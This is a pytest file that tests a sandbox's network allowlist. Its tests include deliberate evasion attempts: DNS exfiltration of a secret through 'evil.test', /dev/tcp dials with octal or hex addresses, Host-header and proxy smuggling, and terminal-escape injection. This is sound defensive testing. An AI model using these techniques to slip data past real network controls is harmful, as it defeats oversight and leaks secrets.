"""The allowlist, seen from ordinary clients."""

import contextlib
import os
import signal
import socket
import subprocess
import threading
import uuid
from pathlib import Path

import pytest

from rig.internet import LAPTOP, PRIVATE, RESOLVER, WEB, WEB_V6
from rig.laptop import NAME, landlock_abi, replace, run, wait_for
from rig.user import assert_refused, ok, pids_named

pytestmark = pytest.mark.usefixtures("internet")
ALLOW = ("--allow", "allowed.test")
GET = "curl -sSf -m 60"
HELLO = "hello from allowed.test\n"


class LoopbackServer(contextlib.AbstractContextManager):
    """A web server of the host's, which counts its connections."""

    def __init__(self, address="127.0.0.1"):
        family = socket.AF_INET6 if ":" in address else socket.AF_INET
        self.listener = socket.create_server((address, 0), family=family)
        self.port = self.listener.getsockname()[1]
        self.connections = 0
        threading.Thread(target=self.serve, daemon=True).start()

    def serve(self):
        with contextlib.suppress(OSError):
            while True:
                with self.listener.accept()[0] as client:
                    self.connections += 1
                    client.recv(4096)
                    client.sendall(b"HTTP/1.0 200 OK\r\n\r\nhost\n")

    def __exit__(self, *_):
        self.listener.shutdown(socket.SHUT_RDWR)
        self.listener.close()


def test_an_allowed_host_answers_and_is_logged(user, internet):
    script = f"{GET} allowed.test; {GET} --cacert {internet.ca} https://allowed.test"
    result = user.jailed(script, *ALLOW, "--read", internet.ca)
    assert (ok(result), result.stderr) == (HELLO * 2, "")
    assert [(line["subject"], line["verdict"], line["rule"], line["program"])
            for line in user.audit("connect")] == [
        (f"allowed.test:{port}", "allow", "--allow allowed.test", "curl") for port in (80, 443)]


@pytest.mark.parametrize("url, refused", [
    ("other.test", "other.test"),
    ("allowed.test:8080", "allowed.test:8080"),
    (WEB, f"{WEB}:80"),
    (f"[{WEB_V6}]", f"[{WEB_V6}]:80"),
    (PRIVATE, f"{PRIVATE}:80"),
])
def test_all_else_is_refused_and_the_summary_has_the_line_that_allows_it(user, url, refused):
    result = user.assert_walled(f"{GET} -g {url}", *ALLOW)
    assert f"agentjail: refused {refused}" in result.stderr
    assert f"[network]: {refused} = allow\n" in result.stderr
    assert "hello" in ok(user.jailed(f"{GET} -g {url}", *ALLOW, "--allow", refused))
    assert "agentjail" not in user.jailed(f"{GET} -g {url}", *ALLOW, "-q").stderr


def test_a_denied_address_fails_at_once_with_eperm(user):
    script = user.python(f"import socket; print(socket.socket().connect_ex(('{WEB}', 80)))")
    assert ok(user.jailed(script)) == "1\n"


def test_ask_is_answered_no(user):
    user.assert_walled(f"{GET} allowed.test", "--set", "network.allowed.test=ask", "--no-ask")
    assert user.audit("resolve")[0]["answered_by"] == "nobody"


def test_wildcards_cover_subdomains_only_and_deny_beats_them(user):
    wildcard = ("--allow", "*.allowed.test")
    ok(user.jailed(f"{GET} sub.allowed.test", *wildcard))
    user.assert_walled(f"{GET} allowed.test", *wildcard)
    result = user.assert_walled(f"{GET} sub.allowed.test", "--allow", "sub.allowed.test",
                                "--deny", "*.test")
    assert "leave out --deny *.test" in result.stderr


def test_network_none_reaches_nothing(user):
    user.assert_walled(f"{GET} allowed.test || {GET} {WEB}", *ALLOW, "--net", "none")


def test_network_host_is_unfiltered_or_on_an_old_kernel_refused(user):
    with LoopbackServer() as server:
        script = f"{GET} allowed.test; {GET} localhost:{server.port}"
        result = user.jailed(script, "--net", "host")
    if landlock_abi() >= 6:
        assert ok(result) == HELLO + "host\n"
    else:
        assert_refused(result, "network = host", "Linux 6.12")


def test_git_over_ssh(user, internet):
    user.init_repository()
    ok(user.free(f"git init -q --bare {user.outside}/remote"))
    key = internet.directory / "user_key"
    push = f"""GIT_SSH_COMMAND='ssh -i {key} -o StrictHostKeyChecking=no' \
               git push -q {NAME}@allowed.test:{user.outside}/remote main"""
    assert user.jailed(push, *ALLOW, "--read", key).returncode != 0
    ok(user.jailed(push, "--allow", "allowed.test:22", "--read", key))
    assert ok(user.free(f"git -C {user.outside}/remote log --format=%s main")) == "start\n"


@pytest.mark.large
def test_nodes_fetch(user, internet):
    code = "fetch('https://allowed.test').then(r => r.text()).then(t => process.stdout.write(t))"
    flags = (*ALLOW, "--read", internet.ca, "--env", f"NODE_EXTRA_CA_CERTS={internet.ca}")
    assert ok(user.agentjail(*flags, "--", "node", "-e", code)) == HELLO


@pytest.mark.large
def test_java(user):
    user.write(user.project / "Get.java", """
        public class Get {
            public static void main(String[] arguments) throws Exception {
                new java.net.URI("http://allowed.test").toURL().openStream().transferTo(System.out);
            }
        }
    """)
    assert ok(user.agentjail(*ALLOW, "--", "java", "Get.java")) == HELLO


def test_an_allowed_name_has_an_answer_and_a_denied_one_fails_at_once(user):
    """With one try, a lookup that got no reply would be EAI_AGAIN."""
    script = user.python("""
        import socket
        print(socket.getaddrinfo("allowed.test", 80, flags=socket.AI_ADDRCONFIG)[0][4][0][:7])
        try:
            socket.getaddrinfo("denied.test", 80)
        except socket.gaierror as error:
            print(error.errno == socket.EAI_NONAME)
    """)
    flags = (*ALLOW, "--env", "RES_OPTIONS=timeout:30 attempts:1")
    assert ok(user.jailed(script, *flags)) == "198.18.\nTrue\n"


@pytest.mark.parametrize("target", ["/run/resolver/resolv.conf", "../srv/resolv.conf"])
def test_names_resolve_where_resolv_conf_is_a_link(user, area, target):
    link = Path("/etc/resolv.conf")
    text = link.read_text()
    target = target.replace("/srv", str(area))
    real = Path("/etc", target).resolve()
    real.parent.mkdir(exist_ok=True)
    real.write_text(text)
    link.unlink()
    link.symlink_to(target)
    try:
        for mode in ["allowlist"] + ["host"] * (landlock_abi() >= 6):
            assert ok(user.jailed(f"{GET} allowed.test", *ALLOW, "--net", mode)) == HELLO
    finally:
        replace(link, text)


def test_the_hosts_own_hosts_file_applies_through_the_allowlist(user):
    text = Path("/etc/hosts").read_text()
    replace("/etc/hosts", f"{text}{WEB} pinned.test\n")
    try:
        assert "pinned.test" in ok(user.jailed(f"{GET} pinned.test", "--allow", "pinned.test"))
    finally:
        replace("/etc/hosts", text)


@pytest.mark.parametrize("mode", ["allowlist", "none"])
def test_a_server_and_its_client_in_the_jail_need_no_rule(user, mode):
    script = user.python("""
        import socket
        for family, bound, dialled in ((2, "127.0.0.1", "localhost"), (10, "::1", "::1"),
                                       (2, "", socket.gethostname()), (2, "", "0.0.0.0")):
            server = socket.create_server((bound, 0), family=family)
            socket.create_connection((dialled, server.getsockname()[1])).send(b"hi")
            print(server.accept()[0].recv(2).decode())
    """)
    result = user.jailed(script, "--net", mode)
    assert (ok(result), result.stderr) == ("hi\n" * 4, "")


@pytest.mark.parametrize("address", ["127.0.0.1", "::1"])
def test_only_the_allowed_port_of_the_hosts_loopback_answers(user, address):
    with LoopbackServer(address) as allowed, LoopbackServer(address) as other:
        flags = ("--allow", f"localhost:{allowed.port}", "--allow", "*:*")
        names = ("localhost", "127.0.0.1", "[::1]")
        script = ";".join(f"{GET} -g {name}:{allowed.port}" for name in names)
        assert ok(user.jailed(script, *flags)) == "host\n" * 3
        assert user.audit("connect")[0]["program"] == "curl"

        assert user.jailed(script.replace(str(allowed.port), str(other.port)), *flags).stdout == ""
        assert other.connections == 0
        ok(user.free(f"{GET} localhost:{other.port}"))


def test_ipv6_hosts_are_reached_by_name_and_by_address(user):
    script = f"{GET} v6.test; {GET} -g [{WEB_V6}]; {GET} half-dead.test"
    flags = ("--allow", "v6.test", "--allow", "2001:db8::/32", "--allow", "half-dead.test")
    assert ok(user.jailed(script, *flags)).count("hello") == 3


@pytest.mark.parametrize("code", [
    f"s = socket.socket(2, 2); s.sendto(b'hi', ('{WEB}', 7))",
    f"s = socket.socket(2, 2); s.connect(('{WEB}', 7)); s.send(b'hi')",
    "s = socket.socket(2, 2); s.connect(('allowed.test', 7)); s.send(b'hi')",
    f"s = socket.socket(10, 2); s.sendto(b'hi', ('::ffff:{WEB}', 7))",
    f"s = socket.socket(); s.sendto(b'hi', socket.MSG_FASTOPEN, ('{WEB}', 7))",
    f"s = socket.socket(); s.sendmsg([b'hi'], [], socket.MSG_FASTOPEN, ('{WEB}', 7))",
    f"s = socket.socket(10); s.connect(('::ffff:{WEB}', 7)); s.send(b'hi')",
])
def test_no_other_way_of_sending_leaves_the_jail(user, code):
    script = user.python(f"""
        import os, socket
        {code}
        s.settimeout(2 if "AGENTJAIL" in os.environ else 60)  # Only the control expects an echo.
        assert s.recv(2) == b"hi"
    """)
    user.assert_walled(script, "--allow", "allowed.test:7")


def test_a_mapped_address_is_judged_as_the_ipv4_one(user):
    script = user.python(f"import socket; socket.socket(10).connect(('::ffff:{WEB}', 7))")
    ok(user.jailed(script, "--allow", f"{WEB}:7"))
    user.assert_walled(script, "--allow", "[::]/0:*")


@pytest.mark.parametrize("verdict", ["deny", "ask"])
def test_no_resolver_sees_a_name_that_is_not_allowed(user, internet, verdict):
    secret = uuid.uuid4().hex
    query = b"\0\1\1\0\0\1\0\0\0\0\0\0\x20" + secret.encode() + b"\0\0\1\0\1"
    direct = user.python(f"import socket; socket.socket(2, 2).sendto({query}, ('{RESOLVER}', 53))")
    script = f"getent hosts {secret}.evil.test; {direct}; {GET} allowed.test"

    ok(user.jailed(script, *ALLOW, "--set", f"network.*.evil.test={verdict}"))
    assert secret not in internet.resolver_log()
    ok(user.free(script))
    wait_for(lambda: f"{secret}.evil.test" in internet.resolver_log())


def test_a_lookup_alone_carries_nothing_out_even_for_an_allowed_name(user, internet):
    secret = uuid.uuid4().hex
    ok(user.jailed(f"getent ahosts {secret}.allowed.test", "--allow", "*.allowed.test"))
    assert secret not in internet.resolver_log()


def raw_lookup(user, *labels):
    """A command that asks the stub for exactly these labels, and prints its status code."""
    name = b"".join(bytes([len(label)]) + label for label in labels)
    query = b"\0\1\1\0\0\1\0\0\0\0\0\0" + name + b"\0\0\1\0\1"
    return user.python(f"""
        import socket
        stub = socket.socket(2, 2); stub.sendto({query}, ("127.0.0.1", 53))
        print(stub.recv(512)[3] & 15)
    """)


@pytest.mark.parametrize("labels, exists", [
    ((b"allowed", b"test"), True),
    ((b"ALLOWED", b"Test"), True),
    ((b"a", b"wild", b"test"), True),
    ((b"evil\0", b"wild", b"test"), False),
    ((b"allowed", b"test\0evil"), False),
    ((b"allowed.test",), False),
    ((b"allowed", b"test", b"evil", b"test"), False),
    ((b"notallowed", b"test"), False),
    ((b"notwild", b"test"), False),
])
def test_a_name_is_read_one_way(user, labels, exists):
    result = user.jailed(raw_lookup(user, *labels), *ALLOW, "--allow", "*.wild.test")
    assert ok(result) == ("0\n" if exists else "3\n")


def test_a_trailing_dot_and_capitals_change_no_verdict(user):
    assert ok(user.jailed(f"{GET} ALLOWED.test.", *ALLOW)) == HELLO
    user.assert_walled(f"{GET} DENIED.test.", "--allow", "*", "--deny", "denied.test")


@pytest.mark.parametrize("spelling", ["3405803786", "0313.0.0161.012", "0xcb00710a"])
def test_an_address_in_any_base_is_judged_as_what_is_dialled(user, spelling):
    connect = f": <>/dev/tcp/{spelling}/80"
    assert f"refused {WEB}:80" in user.assert_walled(connect, "--allow", "*", "--deny", WEB).stderr
    # As a name, the host's resolver would read it as that address.
    lookup = raw_lookup(user, *spelling.encode().split(b"."))
    assert ok(user.jailed(lookup, "--allow", "*")) == "3\n"


def test_a_name_that_leads_to_a_private_address_needs_its_own_grant(user):
    get = f"{GET} intranet.test"
    result = user.assert_walled(get, "--allow", "intranet.test")
    assert f"resolves to {PRIVATE}" in result.stderr
    assert "intranet.test:80 = allow private" in result.stderr

    ok(user.jailed(get, "--set", "network.intranet.test:80 = allow private"))
    ok(user.jailed(get, "--allow", "intranet.test", "--allow", "10.99.0.0/24"))
    user.assert_walled(get, "--set", "network.intranet.test=allow private", "--deny", PRIVATE)


@pytest.mark.parametrize("name, address", [
    ("loopback.test", "127.0.0.1"), ("mapped.test", "127.0.0.1"), ("laptop.test", LAPTOP),
    (LAPTOP, LAPTOP),
])
def test_a_wildcard_does_not_lead_to_the_laptop_itself(user, name, address):
    with LoopbackServer(address) as server:
        user.assert_walled(f"{GET} {name}:{server.port}", "--allow", "*:*")
        assert server.connections == 1


def test_a_denied_address_stays_denied_under_any_name(user):
    result = user.assert_walled(f"{GET} allowed.test", *ALLOW, "--set", f"network.{WEB}=deny")
    assert f"resolves to {WEB}, which is denied" in result.stderr


@pytest.mark.parametrize("request_options", [
    "-H 'Host: other.test' allowed.test/MARK",
    "-x allowed.test:80 -H 'Host: allowed.test' http://other.test/MARK",
    "-k --connect-to other.test:443:allowed.test:443 https://other.test/MARK",
])
def test_another_name_on_an_allowed_connection_is_refused(user, internet, request_options):
    mark = uuid.uuid4().hex
    script = f"{GET} {request_options.replace('MARK', mark)}"
    result = user.assert_walled(script, *ALLOW, "--allow", "other.test")
    assert "asked the server for 'other.test'" in result.stderr
    wait_for(lambda: mark in internet.web_log())
    assert internet.web_log().count(mark) == 1


@pytest.mark.parametrize("body", ["None", "b'x' * 100000", "iter([b'x' * 50000] * 2)"],
                         ids=["none", "counted", "chunked"])
def test_a_later_request_cannot_name_another_site(user, internet, body):
    mark = uuid.uuid4().hex
    script = user.python(f"""
        import http.client
        client = http.client.HTTPConnection("allowed.test", 8080)
        for host in ("allowed.test", "allowed.test", "other.test"):
            client.request("POST", "/{mark}", {body}, {{"Host": host}})
            print(client.getresponse().read().decode(), end="")
    """)
    result = user.assert_walled(script, "--allow", "allowed.test:8080")
    assert result.stdout == HELLO * 2 and "asked the server for 'other.test'" in result.stderr
    wait_for(lambda: f"other.test - /{mark}" in internet.web_log())
    assert internet.web_log().count(f"other.test - /{mark}") == 1


def test_a_slow_client_gets_no_further(user):
    def trickle(host):
        return user.python(f"""
            import socket, time
            client = socket.create_connection(("allowed.test", 80))
            client.setsockopt(6, socket.TCP_NODELAY, 1)
            for byte in b"GET / HTTP/1.1\\r\\nHost: {host}\\r\\n\\r\\n":
                client.send(bytes([byte])); time.sleep(0.005)
            assert b"200 OK" in client.recv(999)
        """)

    ok(user.jailed(trickle("allowed.test"), *ALLOW))
    user.assert_walled(trickle("other.test"), *ALLOW)


def test_the_relay_serves_only_what_the_gate_sent_it(user):
    script = user.python("""
        import socket
        [port] = [int(line.split()[1][-4:], 16) for line in open("/proc/net/tcp") if " 0A " in line]
        socket.create_connection(("198.18.0.1", port)).recv(1)
    """)
    assert "ConnectionResetError" in user.jailed(script, "--allow", "*:*").stderr
    assert user.audit("connect") == []


def test_text_from_the_jail_is_shown_as_text(user):
    evil = "\x1b]0;x\x07\u202e\x9b<b>\nagentjail:"
    script = f"""
        {raw_lookup(user, evil.encode(), b"test")}
        (exec -a "$EVIL" curl -s {WEB}); curl -s -H "Host: ${{EVIL%%$'\\n'*}}" allowed.test
    """
    summary = user.jailed(script, *ALLOW, "--env", f"EVIL={evil}").stderr
    assert summary.count("refused") == 3 and summary.count("\n") == 6
    for text in (summary, ok(user.agentjail("log")), ok(user.agentjail("log", "--json"))):
        assert text.replace("\n", "").isprintable()
        assert "u202e" in text


@pytest.mark.gates("seccomp")
def test_a_lookup_may_need_tcp(user):
    replace("/etc/resolv.conf", f"nameserver {RESOLVER}\noptions use-vc\n")
    try:
        assert ok(user.jailed(f"{GET} allowed.test", *ALLOW)) == HELLO
    finally:
        replace("/etc/resolv.conf", f"nameserver {RESOLVER}\n")


def test_an_address_that_the_machine_takes_in_mid_run_is_guarded_at_once(user):
    jail = user.start_jailed(f"while read; do {GET} allowed.test 2>&- || echo failed; done", *ALLOW,
                             stdin=subprocess.PIPE)

    def get():
        print(file=jail.stdin, flush=True)
        return jail.stdout.readline()

    assert get() == HELLO
    run("ip", "address", "add", WEB, "dev", "lo")
    try:
        assert get() == "failed\n"
    finally:
        run("ip", "address", "delete", f"{WEB}/32", "dev", "lo")
    assert get() == HELLO
    jail.communicate()
    assert f"resolves to {WEB}, a private address" in ok(user.agentjail("log"))


def test_repeats_are_counted_and_a_flood_is_bounded(user):
    script = user.python(f"""
        import socket
        for port in [80] * 500 + list(range(1000, 7000)):
            socket.socket().connect_ex(("{WEB}", port))
        socket.create_connection(("allowed.test", 80))
    """)
    result = user.jailed(script, *ALLOW)
    assert result.stderr.count("\n") < 25 and "agentjail log" in result.stderr

    lines = user.audit("connect")
    assert [line.get("count") for line in lines if line["subject"] == f"{WEB}:80"] == [None, 500]
    assert len(lines) == 5002 and any(line["verdict"] == "allow" for line in lines)
    assert user.audit("limit")[0]["count"] == 1001


def test_the_broker_starts_at_first_use_confined_and_comes_back_after_a_kill(user):
    jail = user.start_jailed(f"echo ready; while read; do {GET} allowed.test || echo failed; done",
                             *ALLOW, stdin=subprocess.PIPE, env={"TOKEN": "secret"})
    jail.stdout.readline()
    for _ in range(2):
        wait_for(lambda: not pids_named("agentjail-broker"))
        print(file=jail.stdin, flush=True)
        assert jail.stdout.readline() == HELLO

        [broker] = pids_named("agentjail-broker")
        assert "Seccomp:\t2" in Path(f"/proc/{broker}/status").read_text()
        assert Path(f"/proc/{broker}/environ").read_text() == ""
        os.kill(broker, signal.SIGKILL)
    assert jail.communicate() == ("", "")
